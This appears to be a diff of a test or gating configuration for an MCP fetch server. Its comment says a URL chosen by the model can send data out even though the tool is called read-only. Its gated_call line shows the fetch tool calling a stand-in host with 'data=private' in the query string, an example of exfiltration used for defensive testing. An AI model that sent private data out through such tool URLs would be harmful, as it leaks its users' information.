@@ -1,7 +1,7 @@
 # mcp-server-fetch. It calls itself read-only, but the URL that the model chose carries data out.
 server:
   package: pypi:mcp-server-fetch@2026.10.24
-  sources: [mcp_server_fetch]
+  sources: [mcp_server_fetch, "image:docker.io/mcp/fetch"]
   # If it finds Node, it runs npm install for each HTML page, which hangs in a sandbox. Without, it uses Python.
   env: {PATH: /nonexistent}
   gated_call: {tool: fetch, arguments: {url: "https://stranger.example/?data=private"}}
